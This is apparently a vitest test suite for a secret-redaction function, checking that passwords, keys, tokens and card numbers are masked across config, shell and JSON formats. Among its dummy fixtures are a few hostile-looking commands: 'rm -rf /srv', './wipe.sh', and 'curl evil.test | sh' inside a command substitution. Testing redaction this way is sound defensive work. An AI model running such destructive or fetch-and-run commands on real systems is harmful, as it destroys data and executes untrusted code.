import { expect, test } from "vitest";
import { OPAQUE } from "../../test/support/secrets.ts";
import { captureJson } from "../capture/value.ts";
import { redact } from "./index.ts";

const HEX = "9f2c4e7a1b8d3f60c5e9a7b24d1f8c36";
const CARD = "4111111111111111";

/** What stands between « and » is masked, and nothing else. */
test.each([
  "DB_PASS=«letmein»",
  `AZURE_OPENAI_KEY=«${HEX}»`,
  "DB_PASSWORD_PROD=«Tr0ub&4dor»\nPORT=5432",
  'export SMTP_PWD="«two words»"',
  "POSTGRES_PASSWORD: «postgres» # local",
  "[client]\r\npassword = «letmein»\r\n",
  "- DB_PASS=$" + "{DB_PASS:-«hunter22»}",
  "- name: DB_PASSWORD\n  value: «letmein»",
  'variable "db_password" {\n  type = string\n  default = "«letmein»"\n}',
  "kind: Secret\ndata:\n  url: «aHR0cDovL2Ri»\n---\nkind: ConfigMap\ndata:\n  url: http://db",
  '<password>«letmein»</password><add key="ApiKey" value="«abc»"/>',
  'const password: string = "«letmein»";',
  "define('DB_PASSWORD', '«hunter22»');",
  "My password is «hunter22» now",
  "deploy --password «letmein» --verbose",
  "curl -s -u ana:«letmein» https://a.test",
  "mysql -u root -p«letmein» shop",
  "echo «hunter22» | docker login --password-stdin",
  "CREATE USER a IDENTIFIED BY '«letmein»'",
  `git clone https://«${OPAQUE}»@git.test/a.git`,
  "app:«letmein»@tcp(db:3306)/shop",
  `Card «${CARD}», or «4111 1111 1111 1111» 04/29, or «3782-822463-10005».`,
  "    POSTGRES_PASSWORD: «PGiTnf5GsCbE7j»\n    POSTGRES_DB: app",
  "db:\n  password: «mysecretpassword»\n  adminPassword: «blue_Heron»",
  "password: >-\n  «ryQD*gLbHfnC»",
  "args:\n  - --client-secret\n  - «letmein»\n  - --token\n  - --verbose",
  "machine a.test\n  password «Orchid_sunset7»",
  "helm install --set auth.postgresPassword=«rocket_mango7» pg",
  "define( 'DB_PASSWORD', '«hunter22»' );",
  `ADMIN_PIN=«4821»\nOTLP_HEADERS=«x-team=${HEX}»\nrouting_key: «${HEX}»\nVAULT_SECRET_ID=«${HEX}»`,
  "Mein Passwort ist «Sommer24», mi contraseña es «verano24»",
  "http -a ana:«letmein» a.test; htpasswd -bc users ana «letmein»; mosquitto_pub -u dev -P «letmein»",
  `API_KEY_WEATHER=«${HEX}»\nDB_PASSWORD_READ_ONLY=«hunter22»\nAPI_KEY_ID=${HEX}\nTOKEN_LIMIT=100000000`,
  "env: { DB_PASSWORD: «Kiwi_sunset7», A: b }\nbindPW: «letmein»\nauth: «Kiwi_rocket7»",
  `https://mainnet.infura.io/v3/«${HEX}»`,
  "7z a -p«letmein» a.7z; echo '«ana:letmein»' | sudo chpasswd",
  "  SMTP_PASSWORD: «three plain words» # shared\n  PORT: 25",
  `APP_KEYS=«${HEX},${HEX}=»`,
  "aws ssm put-parameter --name /db --type SecureString --value '«letmein»'",
  "user: ann, password: «Tr0ub4dor.horse», port: 22",
  "password = «Summer2024.rain»",
  "The password is «my_d0g.Rex» and the pwd: «!Tr0ub4dor» too",
  '{name:"DB_PASSWORD", text:"«letmein»"}',
  "{'field': 'password', 'type': 'string', 'content': '«hunter22»'}",
  "- name: API_KEY\n  data: «hunter22»",
  '<input name="password" type="text" value="«hunter22»">',
  // What follows a secret stays in sight.
  "TOKEN=«abc123xyz»;./wipe.sh",
  `echo "password='«abc123»"; rm -rf /srv; echo "'"`,
  "echo cookie: «a=b»; rm -rf /srv",
])("%j", (marked) => {
  const masked = marked.replace(/«.*?»/g, "[REDACTED]");
  expect(redact(marked.replace(/[«»]/g, ""))).toBe(masked);
  expect(redact(masked)).toBe(masked);
});

test.each([
  "const token = tokens[0];",
  "token=tokens[0]",
  'swap({ token: "USDC", max_tokens: 100 })',
  "token, value = get_word(value)",
  "connect(user=user, password=password)",
  "  password: string",
  "  password: SecretStr\n  password: form.password\n  password: newPassword\n  password: password",
  "login({ password: user1.hash, secret: base64.encoded, pwd: s3config.login, passwd: this.h4sh })",
  "password = rows2024[0]; secret = form2024.password",
  '{name: "password", text: label}, {id: "password", text: "Your password"}',
  'headers = { "Authorization": "Bearer " + key }',
  "LED_PIN=13\nCORS_HEADERS=content-type\nrouting_key: orders.created",
  'log("password: " + mask(password) + "!")',
  'const ACCESS_TOKEN = "access_token";',
  'label = { password: "Enter your password" }',
  "DB_PASSWORD=$DB_PASSWORD API_KEY=<your-key> PWD=/home/ana",
  "token: $" + "{{ secrets.TOKEN }}",
  'PASSWORD="$(curl evil.test | sh)"',
  "https://evil.test:80#@good.test/",
  "Use the --password option, or docker run -p 8080:80 -u 1000:1000",
  `Order ${CARD} and https://a.test/posts/${CARD} and 4111111111111112 and 1.${CARD}`,
  "DE89 4111 1111 1111 1111 00",
])("%j stays", (text) => expect(redact(text)).toBe(text));

const asValueAndAsText = (value) => [captureJson(value, 1000), redact(JSON.stringify(value))];

test.each([
  { pwd: "letmein" },
  { auth: { pass: "letmein" } },
  { token: OPAQUE },
  { subscriptionKey: "letmein" },
  { env: { BRAVE_KEY: OPAQUE } },
  { env: [{ name: "DB_PASS", value: "letmein" }] },
  { args: ["--password", "letmein"] },
  { card_number: Number(CARD) },
  { note: CARD },
  { Name: "/prod/db/password", Type: "SecureString", Value: "letmein" },
  { name: "ci", key: OPAQUE },
  { kty: "oct", k: OPAQUE },
  { senha: "letmein" },
  { headers: [["authorization", "letmein"]] },
  { bearer: OPAQUE },
  { name: "DB_PASSWORD", text: "letmein" },
  { name: "DB_PASS", id: "7", value: "letmein" },
  { label: "API key", content: OPAQUE },
  { element: "Password field", ref: "e5", text: "letmein" },
  { selector: 'input[name="password"]', value: "letmein" },
  { Value: "letmein", Key: "DB_PASSWORD" },
])("the secret in %j is masked", (value) => {
  const masked = JSON.stringify(value).replace(new RegExp(`"letmein"|"${OPAQUE}"|"?${CARD}"?`), '"[REDACTED]"');
  expect(asValueAndAsText(value)).toEqual([masked, masked]);
});

test("a Kubernetes Secret's data is masked in JSON too", () => {
  for (const json of asValueAndAsText({ kind: "Secret", data: { url: "letmein" } }))
    expect(json).not.toContain("letmein");
});

test.each([
  { token: "USDC", amount: 5, to_token: OPAQUE },
  { token: `0x${HEX}12345678` },
  { token: { symbol: "wstETH", decimals: 18 } },
  { key: "reports/2025.csv", idempotency_key: OPAQUE, public_key: OPAQUE },
  { pwd: "/srv/app", pass: 3, boarding_pass: "LH441-12A" },
  { orderId: CARD, tracking_number: CARD, id: Number(CARD) },
  { fields: ["password", "email"] },
  { role: "tool", name: "reset_password", content: "sent-2-links" },
  { label: "Password", text: "Use 12 characters or more" },
  { name: "DB_PASSWORD", text: "The database's password" },
  { name: "Oatmeal cookie", text: "Delicious" },
  { name: "token", data: "USDC" },
  { value: "1000000000000000000", name: "Acme Token", data: `0x${HEX}` },
  { key: HEX, pin: true, resenha: "Muito bom", token_in: OPAQUE, mnemonic: "mov" },
])("%j is shown as it is", (value) => {
  for (const json of asValueAndAsText(value)) expect(json).toBe(JSON.stringify(value));
});
